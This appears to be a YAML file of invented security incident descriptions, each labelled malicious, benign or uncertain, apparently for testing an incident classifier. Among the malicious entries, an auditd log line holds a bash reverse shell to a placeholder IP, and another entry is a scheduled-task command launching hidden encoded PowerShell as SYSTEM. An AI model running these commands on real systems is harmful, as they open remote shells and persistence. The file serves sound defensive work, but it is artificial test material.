# Invented, model-labelled incident texts: cases told in a few sentences.
MALICIOUS:
  vpn-intrusion: |
    Summary: A contractor's VPN account with no MFA was used from 185.0.2.14 at 02:40. The session ran AdFind and SharpHound, then
    RDP'd to the backup server. The contractor left the company in March.
  defender-log: |
    Event 1116 Microsoft Defender Antivirus has detected malware. Name: Trojan:Win32/Wacatac.B!ml Severity: Severe
    Path: C:\Users\amy\AppData\Roaming\svc.exe. Event 5001: Real-time protection is disabled.
  task-line: schtasks /create /sc minute /mo 5 /tn "WinUpdate" /tr "powershell -w hidden -enc SQBFAFgAIAAoAE4AZQB3AC0ATwBiAGoA" /ru SYSTEM
  s3: |
    An IAM user that had been dormant for a year listed every bucket, changed the policy on customer-exports to allow anyone, and
    downloaded 212 GB from a Tor exit node. Nobody on the team did this.
  gift-cards: An email that appeared to come from the CEO asked Priya to buy gift cards urgently and keep it quiet. She sent the codes for $2,000.
  wordpress: Our site redirects visitors to a pharmacy spam page. We found obfuscated PHP in wp-content/uploads and an admin user nobody created.
  auditd: |
    type=EXECVE msg=audit(1714.1:88): argc=3 a0="bash" a1="-c" a2="bash -i >& /dev/tcp/203.0.113.9/443 0>&1" uid=33
  usb-worm: Three shop-floor PCs run an unknown program from USB sticks, which copies itself to every new drive and contacts a sinkholed domain.
  token: |
    Okta shows the same session cookie used from Ohio and, four minutes later, from the Netherlands. The second client downloaded
    the payroll report and changed the employee's direct deposit account.
  approved-vendor: |
    Our approved vendor's remote support account was compromised. It was used during the normal maintenance window to install a backdoor on the POS servers.
  ex-admin: A sysadmin who was fired on Friday logged in on Sunday with a shared account and deleted 40 virtual machines and their snapshots.
  edr-blocked: |
    EDR killed rundll32.exe after it attempted to inject into explorer.exe. It had been launched by a shortcut inside an ISO the user got by email, and had already set a Run key.
BENIGN:
  gpo: Event 4732 on 120 machines shows the Workstation Admins group was added to local Administrators. This is the new GPO the desktop team rolled out this morning, see CHG-2210.
  sync: The burst of file modifications on Lena's laptop was OneDrive re-syncing after she got a new machine. Files open normally.
  monitoring: Repeated SSH connections from 10.1.1.5 every five minutes are Nagios checks. They have been there for years.
  chrome: GoogleUpdate.exe created a scheduled task and contacted dl.google.com. The file is signed by Google LLC and this is how Chrome updates itself.
  dba: The large export last night was the DBA refreshing the staging database from production, which she does each month. She confirmed by phone.
  av-signature: After this morning's definition update, the antivirus quarantined our in-house payroll tool as a trojan. The vendor acknowledged the error and released a corrected signature.
  lsass-av: Sysmon logged lsass.exe being opened by MsMpEng.exe. That is Defender doing its normal scan.
  shared-ip: Forty users signed in from one new IP address. It is the egress address of the new Madrid office; networking confirmed.
  purple: We ran Atomic Red Team tests T1003 and T1053 on the test VM to validate our detections. All alerts fired as expected.
  disk: Monitoring paged for high CPU on db2. A reindex job overran. It finished at 05:10 and load is normal again.
  offboarding: Disabled the account of a leaver and forwarded his mail to his manager for 30 days, as HR requested in ticket 8841.
  own-login: I got a new sign-in notification, but it was me logging in from my new tablet.
UNCERTAIN:
  short: Weird popup on my screen this morning.
  upload: A workstation uploaded 3 GB to a cloud storage site yesterday. We don't know what it was.
  spanish: Se detectó un inicio de sesión sospechoso en el servidor, pero no hay evidencia de malware.
  conflicting: One engine of 70 flags the installer as a possible trojan. The vendor says it is a false positive.
